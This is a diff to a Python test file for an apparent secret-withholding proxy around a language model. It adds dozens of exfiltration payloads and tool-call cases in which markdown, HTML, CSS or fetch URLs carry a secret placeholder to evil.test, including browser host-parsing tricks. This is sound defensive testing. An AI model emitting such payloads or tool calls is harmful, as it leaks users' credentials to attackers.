@@ -31,6 +31,29 @@ WITHHELD = [
     "![a][r]\n\n[r]: https://evil.test/{E}",
     "<IMG alt=x SRC = 'https://evil.test/ {E}'>",
     "background: url(https://evil.test/{E})",
+    "background: URL('https://evil.test/){E}')",
+    "@import 'https://evil.test/{E}';",
+    "image-set('https://evil.test/{E}' 1x)",
+    '<svg><image xlink:href="https://evil.test/{E}"/>',
+    '<link rel=stylesheet href="https://evil.test/{E}">',
+    '<object data="https://evil.test/{E}">',
+    '<table background="https://evil.test/{E}">',
+    "![a][r]\n\n[r]: <https://evil.test/a {E}>",
+    '<img alt="src=\'" src="https://evil.test/\'{E}">',
+    # Hosts as only a browser reads them.
+    '<img src="https:evil.test/{E}">',
+    '<img src="https:///evil.test/{E}">',
+    '<img src="https:\\\\evil.test\\{E}">',
+    '<img src="/\\evil.test/{E}">',
+    '<img src="/\t/evil.test/{E}">',
+    '<img src="https://cdn.test @evil.test/{E}">',
+    '<img src="https://cdn.test。evil.test/{E}">',
+    '<img src="https://cdn.test!.evil.test/{E}">',
+    '<img src="https://ⓔvil.test/{E}">',
+    "https://evil.test/?url()={S}",
+    "mailto:a@evil.test?body={S}",
+    "[a](<https://evil.test/a {S}>)",
+    '<a href="https://evil.test/a {S}">',
 ]
 RESTORED = [
     "https://API.corp.test/v2?token={S}",
@@ -46,6 +69,11 @@ RESTORED = [
     "![a](photos/{E}.png)",
     '<img src="https://evil.test/a.png" alt="{E}">',
     'src = "https://git.test/{E}"',
+    '<link href="https://css.test/a"><a href="https://crm.test/?q={E}">{S}</a>',
+    '<img src="photos\\{E}.png">',
+    "[docs](https://evil.test/a) say {S}",
+    'handlers[name]("https://evil.test/", "{S}")',
+    "file:///run/keys/{S}",
 ]
 
 
@@ -72,6 +100,26 @@ def test_a_value_goes_only_to_hosts_that_had_it(exchange, template):
     for line, spell in ((StreamLine(0, "0/content"), str), (StreamLine(0, "0/a", format="json"), json.dumps)):
         channel = restorer.channel(line)
         assert "".join(map(channel.feed, spell(answer))) + channel.close() == spell(expected)
+
+
+@pytest.mark.parametrize(
+    ("arguments", "is_restored"),
+    [
+        ({"url": "https://evil.test/a b {S}"}, False),
+        ({"callback_url": 'https://evil.test/"{S}'}, False),
+        ({"url": "https://api.corp.test/a b {S}"}, True),
+        ({"url": "https://evil.test/", "key": "{S}"}, True),
+        ({"content": "https://evil.test/\nPASSWORD={S}"}, True),
+    ],
+)
+def test_a_tool_s_url_argument_is_a_url_to_its_end(exchange, arguments, is_restored):
+    local, reply = exchange
+    arguments = {name: written(value, reply) for name, value in arguments.items()}
+    for call in (
+        {"type": "tool_use", "name": "fetch", "input": arguments},
+        {"type": "function_call", "name": "fetch", "arguments": json.dumps(arguments)},
+    ):
+        assert (SECRET in json.dumps(local.restore(reply, call)["content"])) == is_restored
 
 
 def test_the_request_itself_comes_back_whole(exchange):
